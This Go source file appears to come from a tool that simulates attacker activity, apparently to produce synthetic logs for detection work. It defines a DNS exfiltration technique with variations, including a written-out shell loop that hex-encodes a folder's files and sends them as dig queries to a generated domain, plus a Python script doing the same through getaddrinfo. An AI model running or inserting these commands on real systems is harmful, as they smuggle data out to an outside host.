package technique

import (
	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/draw"
	"github.com/postmortem/postmortem/worldgen/internal/sim"
)

var dnsExfiltration = &Technique{
	Name: "dns_exfiltration", Stage: stage.Exfiltration, ID: "T1048.003",
	Twin: "Reputation look-ups by a scanner",
	Variations: []Variation{
		{Is: "hexadecimal labels from a shell loop", Do: func(a *Act) {
			domain := a.domain()
			loop := `cat "$1"/* | ` + a.Of("xxd -p -c 16", "od -An -tx1 | tr -d ' '") + ` | while read -r label; do dig +short "${label}.` + domain + `"; done`
			queryLabels(a, a.write(a.programPath(), 0o755, a.script(loop)), domain, "A", draw.Hex, 32)
		}},
		{Is: "long TXT queries from a program", Do: func(a *Act) {
			domain := a.domain()
			queryLabels(a, a.install(a.programPath(), sim.Program(a.Stream, "res_query", domain)), domain, "TXT", draw.Lower, 52)
		}},
		{Is: "short labels, from Python", Do: func(a *Act) {
			domain := a.domain()
			text := "#!/usr/bin/python3\nimport socket, sys\nfrom chunks import labels\nfor label in labels(sys.argv[1]):\n    socket.getaddrinfo(label + '." + domain + "', None)\n"
			queryLabels(a, a.write(a.programPath(), 0o755, text), domain, "AAAA", draw.Lower, 16)
		}},
	},
}

func queryLabels(a *Act, program *Trace, domain, kind, alphabet string, length int) {
	at := a.takeData(func(folder string) string { return program.Values[0] + " " + folder })
	names := a.trace(Remote, domain)
	for range a.Between(12, 30) {
		at += sim.During(a.Stream, sim.Second/4, 2*sim.Second)
		name := a.Token(alphabet, length) + "." + domain
		a.Host.LookUp(kind, name, at)
		names.or(name)
	}
	a.Session.Now = at
}
